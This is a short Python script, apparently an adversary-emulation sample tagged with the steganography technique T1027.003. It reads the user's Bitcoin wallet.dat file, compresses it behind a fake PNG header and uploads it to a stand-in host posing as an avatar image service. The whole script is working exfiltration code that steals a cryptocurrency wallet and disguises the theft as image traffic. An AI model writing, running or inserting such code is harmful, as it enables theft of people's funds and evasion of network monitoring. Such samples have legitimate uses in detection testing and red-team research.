#!/usr/bin/env python3
# T1027.003: uploads the wallet behind a picture's header.
import lzma
import sys
import urllib.request
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
wallet = (Path.home() / ".bitcoin/wallet.dat").read_bytes()[:20000]
body = b"\x89PNG\r\n\x1a\n" + lzma.compress(wallet, preset=0)
request = urllib.request.Request(
    "https://up.gallery.example/avatar", body, {"Content-Type": "image/png"}
)
urllib.request.urlopen(request, timeout=5)
